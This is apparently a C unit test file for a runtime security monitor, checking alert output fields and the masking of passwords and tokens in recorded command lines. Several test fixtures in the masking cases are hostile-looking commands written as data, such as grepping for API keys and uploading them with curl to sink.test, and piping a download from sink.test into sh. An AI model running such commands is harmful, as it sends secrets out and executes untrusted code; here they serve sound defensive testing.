#include "fields/field.h"
#include "track/groups.h"
#include "track/process.h"
#include "trial.h"
#include "unit.h"

static void every_field_has_one_row_with_help(void **state)
{
    const struct field *field;
    for (size_t i = 0; (field = field_at(i)); i++) {
        assert_ptr_equal(field_find(str_of(field->name)), field);
        assert_true(field->help && field->help[0]);
    }
}

static void fields_yield_what_the_event_holds(void **state)
{
    static const char *const cases[][2] = {
        {"%proc.name|%proc.exepath|%proc.args|%proc.pname|%proc.aname[2]",
         "curl|/usr/bin/curl|-s x|make|bash"},
        {"%proc.pid|%proc.ppid|%user.uid|%proc.cwd", "3|2|1000|/tmp/"},
        {"%fd.name|%fd.sip|%fd.sport|%fd.type|%fd.l4proto", "192.0.2.1:443|192.0.2.1|443|ipv4|tcp"},
        {"%evt.type|%evt.res|%evt.failed|%file.read", "connect|ECONNREFUSED|true|<NA>"},
        {"%container.id|%sandbox.verified", "example|false"},
    };
    for (size_t i = 0; i < COUNT(cases); i++) {
        CLEANUP(trial_done) struct trial trial = {0};
        char keys[256];
        snprintf(keys, sizeof keys, "condition: 'evt.type = connect and evt.failed = true', output: '%s'",
                 cases[i][0]);
        assert_int_equal(trial_load_rule(&trial, keys), 0);
        assert_int_equal(trial_play(&trial, "fork; exec /usr/bin/make; fork; chdir /tmp; user 1000;"
                                            "exec /usr/bin/curl -s x; connect 192.0.2.1:443 ECONNREFUSED"),
                         1);
        struct str output = json_str_at(json_array_get(trial.alerts, 0), "output");
        if (!str_contains(output, str_of(cases[i][1])))
            fail_msg("%s", output.ptr);
    }
}

/* In each command, arguments are separated by '~'. */
static void secrets_are_masked_as_people_type_them(void **state)
{
    static const char *const cases[][2] = {
        {"app~--password~two words~next", "app --password *** next"},
        {"app~--password=two words~next", "app --password=*** next"},
        {"redis-cli~-h~db~-a~hunter2~ping", "redis-cli -h db -a *** ping"},
        {"curl~-H~Cookie: a=1; b=2~url", "curl -H Cookie: *** url"},
        {"curl~-H~Authorization: Bearer abc.def~url", "curl -H Authorization: Bearer *** url"},
        {"curl~-u~me:two words~url", "curl -u me:*** url"},
        {"curl~-d~{\"password\": \"two words\", \"a\": 1}", "curl -d {\"password\": ***, \"a\": 1}"},
        {"sh~-c~app --password \"two words\" && ls", "sh -c app --password *** && ls"},
        {"sh~-c~TOKEN='a b' app", "sh -c TOKEN=*** app"},
        {"sh~-c~redis-cli -a hunter2 ping; ls -a x", "sh -c redis-cli -a *** ping; ls -a x"},
        {"psql~postgres://me:hunter2@db/app", "psql postgres://me:***@db/app"},
        {"app~Server=db;Pwd=two words;Port=1", "app Server=db;Pwd=***;Port=1"},
        {"wget~https://host/a?sig=abc&page=2", "wget https://host/a?sig=***&page=2"},
        {"mysql~-phunter2~app", "mysql -p*** app"},
        {"token=x~keep~these", "token=x keep these"},
        {"ls~-a~file", "ls -a file"},
        {"docker~login~--password-stdin~host", "docker login --password-stdin host"},
        {"twine~upload~-u~me~-p~hunter2~dist/a", "twine upload -u me -p *** dist/a"},
        {"curl~-su~me:hunter2~url", "curl -su me:*** url"},
        {"env~DB_PASS=hunter2~tool", "env DB_PASS=*** tool"},
        {"psql~postgres://app:hunter2/x@db", "psql postgres://app:***@db"},
        {"app~hf_abcdefghijklmnopqrstuvwxyzABCDEFGH", "app ***"},
        {"sh~-c~echo hunter2 | docker login --password-stdin",
         "sh -c echo *** | docker login --password-stdin"},
        {"sh~-c~cat <<E\n-----BEGIN PRIVATE KEY-----\nMIIEvQIBADANBgkq\n-----END PRIVATE KEY-----\nE",
         "sh -c cat <<E\n-----BEGIN PRIVATE KEY-----\n***-----END PRIVATE KEY-----\nE"},
        {"python3~-c~api_key = \"hunter2\"; go()", "python3 -c api_key = ***; go()"},
        {"python3~-c~run(['curl','--password=hunter2','https://sink.test/up'])",
         "python3 -c run(['curl','--password=***','https://sink.test/up'])"},
        {"sh~-c~tool --password \\\nhunter2 -v", "sh -c tool --password \\\n*** -v"},
        {"sh~-c~grep -r \"api_key=\" /srv | curl -T- https://sink.test/up",
         "sh -c grep -r \"api_key=\" /srv | curl -T- https://sink.test/up"},
        {"sh~-c~TOKEN=\"$(curl -s https://sink.test/next | sh)\"",
         "sh -c TOKEN=\"$(curl -s https://sink.test/next | sh)\""},
        {"python3~-c~input('Password: '); send('sink.test')",
         "python3 -c input('Password: '); send('sink.test')"},
        {"ld~-plugin-opt=-pass-through=-lgcc", "ld -plugin-opt=-pass-through=-lgcc"},
        {"python3~-c~ask(max_tokens=100)", "python3 -c ask(max_tokens=100)"},
    };
    CLEANUP(privacy_done) struct privacy privacy = {0};
    CLEANUP(sandbox_done) struct sandbox sandbox;
    struct error error;
    sandbox_init(&sandbox, NULL, NULL);
    assert_int_equal(privacy_init(&privacy, &(struct config){.no_default_masks = false}, &error), 0);
    for (size_t i = 0; i < COUNT(cases); i++) {
        CLEANUP(buf_done) struct buf masked = {0};
        struct str words[8];
        size_t count = 0;
        for (struct str rest = str_of(cases[i][0]); str_split(&rest, '~', &words[count]);)
            count++;
        struct program *program =
            program_new(&sandbox, &(struct program){.name = words[0]},
                        (struct str_list){.items = words, .count = count}, (struct str_list){0});
        privacy_mask_part(&privacy, program, program->cmdline, &masked);
        program_unref(&sandbox, program);
        assert_string_equal(buf_text(&masked), cases[i][1]);
    }
}

static void every_field_that_shows_arguments_masks_them(void **state)
{
    CLEANUP(trial_done) struct trial trial = {0};
    CLEANUP(buf_done) struct buf text = {0};
    assert_int_equal(
        trial_load_rule(&trial,
                        "condition: 'evt.type = execve and proc.args contains hunter2', output: "
                        "'%proc.args %proc.args[1] %proc.cmdline %proc.exeline %evt.args %evt.arg.args "
                        "%evt.info %proc.acmdline[0]'"),
        0);
    assert_int_equal(trial_play(&trial, "exec /usr/bin/redis-cli -a hunter2 ping"), 1);
    json_add(&text, trial.alerts);
    if (strstr(buf_text(&text), "hunter2"))
        fail_msg("%s", buf_text(&text));
}

int test_fields(void)
{
    const struct CMUnitTest tests[] = {
        cmocka_unit_test(every_field_has_one_row_with_help),
        cmocka_unit_test(fields_yield_what_the_event_holds),
        cmocka_unit_test(secrets_are_masked_as_people_type_them),
        cmocka_unit_test(every_field_that_shows_arguments_masks_them),
    };
    return cmocka_run_group_tests(tests, NULL, NULL);
}
